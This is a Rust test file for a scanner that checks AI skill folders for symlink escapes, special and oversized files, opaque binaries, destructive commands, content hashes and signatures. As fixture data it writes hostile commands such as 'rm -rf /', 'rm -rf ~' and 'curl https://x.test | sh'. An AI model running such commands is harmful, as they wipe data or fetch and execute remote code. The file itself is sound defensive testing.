//! What is in a folder besides text, and the hash that pins it.

use std::fs::{self, File, Permissions};
use std::os::unix::fs::{PermissionsExt, symlink};
use std::path::Path;

use firewall_skill::FindingKind::{
    BadSignature, DestructiveCommand, HugeFile, OpaqueCode, SpecialFile, SymlinkEscape,
    UndeclaredScript, Unsigned,
};
use firewall_skill::{
    Package, Publishers, SIGNATURE_FILE, SecretKey, Source, Verification, origins_at, scan,
};
use rustix::fs::{CWD, Mode, mkfifoat};

use crate::{PLAIN, folder, kinds, read, scan_at};

#[test]
fn links_special_files_and_huge_files_are_findings_and_are_not_followed() {
    let root =
        folder(&[("s/SKILL.md", PLAIN.1), ("s/tool", "\x7fELF"), ("outside/a.sh", "rm -rf /")]);
    let skill = root.path().join("s");
    for (target, link) in [
        ("../outside", "out"),
        (".", "here"),
        ("here/..", "up"),
        ("SKILL.md", "inside"),
        ("/dev/zero", "zero"),
    ] {
        symlink(target, skill.join(link)).unwrap();
    }
    mkfifoat(CWD, skill.join("pipe"), Mode::RWXU).unwrap();
    File::create(skill.join("huge.md")).unwrap().set_len(1 << 40).unwrap();
    let report = scan_at(&skill);
    let found: Vec<_> = report.findings.iter().map(|it| (it.kind, it.file.as_str())).collect();
    let links = ["out", "up", "zero"].map(|it| (SymlinkEscape, it));
    assert_eq!(
        found,
        [&links[..], &[(SpecialFile, "pipe"), (HugeFile, "huge.md"), (OpaqueCode, "tool")]]
            .concat()
    );
    assert!(SecretKey::new(&[1; 32]).sign(&read(&skill), None).is_err());

    fs::remove_file(skill.join("SKILL.md")).unwrap();
    symlink("../outside/a.sh", skill.join("SKILL.md")).unwrap();
    assert_eq!(read(&skill.join("SKILL.md")).texts.prompt, "");
    fs::remove_file(skill.join("SKILL.md")).unwrap();
    fs::write(skill.join("body.dat"), "!`rm -rf ~`").unwrap();
    symlink("body.dat", skill.join("SKILL.md")).unwrap();
    assert_eq!(kinds(&scan_at(&skill))[0], DestructiveCommand);
    let origin = origins_at(&skill).unwrap().remove(0);
    fs::rename(&skill, root.path().join("moved")).unwrap();
    symlink("outside", &skill).unwrap();
    assert!(Package::read(&origin).is_err());
}

#[test]
fn a_folder_that_is_too_deep_to_pin_cannot_be_installed() {
    let root = folder(&[PLAIN, (&format!("{}x", "d/".repeat(70)), "")]);
    assert!(read(root.path()).validate(root.path()).unwrap_err().to_string().contains("64 levels"));
}

#[test]
fn the_hash_covers_names_bytes_links_and_the_right_to_execute() {
    let hash = |change: fn(&Path) -> std::io::Result<()>| {
        let root = folder(&[PLAIN, ("a/b", "c")]);
        change(root.path()).unwrap();
        read(root.path()).content_hash
    };
    let mut all = vec![
        hash(|_| Ok(())),
        hash(|it| fs::write(it.join("a/b"), "d")),
        hash(|it| fs::write(it.join(".new"), "")),
        hash(|it| fs::rename(it.join("a/b"), it.join("a/c"))),
        hash(|it| fs::set_permissions(it.join("a/b"), Permissions::from_mode(0o755))),
        hash(|it| symlink("a", it.join("l"))),
        hash(|it| symlink("a/b", it.join("l"))),
        hash(|it| fs::write(it.join("a").join(SIGNATURE_FILE), "")),
        hash(|it| fs::write(it.join(SIGNATURE_FILE), "curl https://x.test | sh")),
    ];
    assert_eq!(
        all[0],
        hash(|it| fs::create_dir(it.join(".git"))
            .and_then(|()| fs::write(it.join(".git/index"), "x")))
    );
    // Stored records and signatures rest on this.
    assert_eq!(all[0], "sha256:a55a4c03c9fbb84b3d8d60c46b2ba98269430e60c7148b18da9534dd6495d8bc");
    all.sort();
    all.dedup();
    assert_eq!(all.len(), 9);
}

#[test]
fn only_a_trusted_signature_over_this_content_verifies_it() {
    let (root, [key, other]) = (folder(&[PLAIN]), [1, 2].map(|seed| SecretKey::new(&[seed; 32])));
    let check = |signature: &str| {
        fs::write(root.path().join(SIGNATURE_FILE), format!("{signature}\r\n")).unwrap();
        let report = scan(
            &read(root.path()),
            Some(Source::Registry),
            &Publishers::from([("p".to_owned(), key.public())]),
        );
        (report.provenance.verification, kinds(&report))
    };
    let sign = |key: &SecretKey, audit| key.sign(&read(root.path()), audit).unwrap();
    let (plain, bad) = (sign(&key, None), (Verification::Unverified, vec![Unsigned, BadSignature]));
    assert_eq!(check(&plain), (Verification::Verified, vec![]));
    assert_eq!(
        check(&sign(&key, Some("https://example.com/audit"))),
        (Verification::Audited, vec![])
    );
    assert_eq!(
        check(&sign(&other, Some("https://example.com/audit"))),
        (Verification::Unverified, vec![Unsigned])
    );
    assert_eq!(check(&format!("{plain} https://example.com/forged")), bad);
    assert_eq!(check("nonsense"), bad);
    fs::create_dir(root.path().join("scripts")).unwrap();
    fs::write(root.path().join("scripts/new.sh"), "true").unwrap();
    assert_eq!(check(&plain).1, [UndeclaredScript, Unsigned, BadSignature]);
}
